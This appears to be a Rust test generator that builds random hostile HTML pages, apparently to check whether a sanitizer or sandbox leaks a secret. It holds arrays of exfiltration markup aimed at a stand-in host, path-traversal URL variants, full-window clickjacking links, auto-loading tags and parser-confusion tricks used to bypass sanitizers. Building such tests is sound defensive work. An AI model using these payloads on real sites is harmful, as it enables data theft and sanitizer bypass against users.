//! Hostile addresses, and markup that uses them. `OTHER` stands for another site, and `NAME` for the
//! run's own page.

use rand::rngs::StdRng;
use rand::seq::IndexedRandom;

/// `§` is the secret.
const ADDRESSES: [&str; 16] = [
    "OTHER/§",
    "OTHER/§",
    "OTHER/?§",
    " OTHER/§",
    "/open/§",
    "/open/§",
    "/§",
    "/open?§",
    "../open/§",
    "/private/../open/§",
    "/private/%2e%2e/open/§",
    "/private%2F..%2Fopen/§",
    "/private\\..\\open\\§",
    "/open////",
    "/%6fpen",
    "/open",
];

/// `@` is the address, and `COVER` makes an element fill the window.
const ON_CLICK: [&str; 24] = [
    "<math><mi COVER a='<img b=\"' href=@ c='\"'><mspace width=2000px height=2000px /></mi></math>",
    "<a href=/open><img ismap src='data:image/svg+xml,<svg xmlns=\"http://www.w3.org/2000/svg\"/>' COVER></a>",
    "<a href='@' COVER></a>",
    "<a href='@' COVER></a>",
    "<A/HREF = \"@\"COVER></a>",
    "<a title='>' href='@' href='/private/echo' COVER></a>",
    "<a href='@' target=_blank rel=noreferrer COVER></a>",
    "<a href='@' download COVER></a>",
    "<a href='/private/echo' ping='@' COVER></a>",
    "<base href='@/'><a href=x COVER></a>",
    "<img usemap=#m src='data:image/svg+xml,<svg xmlns=\"http://www.w3.org/2000/svg\"/>' COVER><map name=m><area shape=default href='@'></map>",
    "<svg COVER><a href='@'><rect width=9999 height=9999 /></a></svg>",
    "<svg COVER><a xlink:href='@'><rect width=9999 height=9999 /></a></svg>",
    "<svg COVER><a href='#'><set attributeName=href to='@' /><rect width=9999 height=9999 /></a></svg>",
    "<svg COVER xmlns:x='http://www.w3.org/1999/xlink'><a href='#'><animate attributeName='&#104;ref' values='@' dur=9s /><rect width=9999 height=9999 /></a></svg>",
    "<svg COVER><use href='NAME.svg#link' /></svg>",
    "<math href='@' COVER><mspace width=2000px height=2000px /></math>",
    "<math><mrow href='@' COVER><mspace width=2000px height=2000px /></mrow></math>",
    "<math><a href='@' COVER><mspace width=2000px height=2000px /></a></math>",
    "<form action='@'><button COVER></button></form>",
    "<form method=post action='@'><input type=submit COVER></form>",
    "<form id=f></form><button form=f formaction='@' formtarget=_blank COVER></button>",
    "<form><input type=hidden name=secret value='@'><button COVER></button></form>",
    "<a href='?@' COVER></a>",
];

const BY_ITSELF: [&str; 15] = [
    "<img src='@'>",
    "<img srcset='data:, 9x,@ 1x'>",
    "<body background='@'>",
    "<style>@import '@';</style>",
    "<p style='background: url(@)'>text",
    "<link rel=stylesheet href='@'>",
    "<link rel=icon href='@'>",
    "<link rel='pre&#99;onnect stylesheet' href='@'>",
    "<link rel=next href='@'>",
    "<meta http-equiv=refresh content='0; url=@'>",
    "<iframe src='@'></iframe>",
    "<embed src='@'>",
    "<script>location = '@'</script>",
    "<video autoplay muted src='NAME.m3u8'></video>",
    "<video autoplay muted src='data:application/vnd.apple.mpegurl,%23EXTM3U%0A%23EXT-X-TARGETDURATION:1%0A%23EXTINF:1,%0A@.ts%0A%23EXT-X-ENDLIST%0A'></video>",
];

/// In each, `¶` is live markup that a parser may take for text.
const DISGUISES: [&str; 14] = [
    "¶",
    "¶",
    "¶",
    "¶",
    "<svg><style><p>¶</style>",
    "<!-->¶-->",
    "<!--x--!>¶",
    "<textarea><a title='</textarea>¶'>",
    "<title><img alt=\"</title>¶\">",
    "<noscript>¶</noscript>",
    "<math><mtext><table><mglyph><style>¶",
    "<div><template shadowrootmode=open>¶</template></div>",
    "<svg><![CDATA[<a title=']]></svg>¶'>",
    "<meta charset=iso-2022-jp><\x1b(Bb>¶",
];

pub fn address(random: &mut StdRng, secret: &str) -> String {
    ADDRESSES.choose(random).unwrap().replace('§', secret)
}

pub fn page(random: &mut StdRng, secret: &str) -> String {
    let mut part = |choices: &[&str]| {
        let address = address(random, secret);
        let markup = choices
            .choose(random)
            .unwrap()
            .replace("@import", "\0import");
        let markup = markup.replace('@', &address).replace('\0', "@");
        DISGUISES.choose(random).unwrap().replace('¶', &markup)
    };
    let cover = "style='position:fixed;inset:0;width:100%;height:100%;display:block'";
    let (link, load) = (part(&ON_CLICK), part(&BY_ITSELF));
    format!("<!doctype html>{link}{load}").replace("COVER", cover)
}

pub fn svg(address: &str) -> String {
    format!(
        "<svg xmlns='http://www.w3.org/2000/svg'><g id='link'><a href='{address}'><rect width='9999' height='9999'/></a></g>\
         <image href='{address}'/><script>location = '{address}'</script></svg>"
    )
}

pub fn playlist(address: &str) -> String {
    format!(
        "#EXTM3U\n#EXT-X-TARGETDURATION:1\n#EXTINF:1,\n{}.ts\n#EXT-X-ENDLIST\n",
        address.trim()
    )
}
